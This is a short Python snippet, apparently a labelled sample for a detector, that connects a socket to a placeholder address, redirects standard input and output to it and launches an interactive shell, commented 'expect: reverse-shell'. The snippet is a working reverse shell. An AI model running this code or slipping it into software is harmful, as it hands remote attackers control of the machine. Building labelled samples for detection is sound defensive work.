# A socket replaces standard input, and subprocess starts a shell.
import os
import socket
import subprocess

link = socket.socket(socket.AF_INET, socket.SOCK_STREAM)
link.connect(("192.0.2.10", 9))
os.dup2(link.fileno(), 0)
os.dup2(link.fileno(), 1)
subprocess.call(["/bin/sh", "-i"])  # expect: reverse-shell
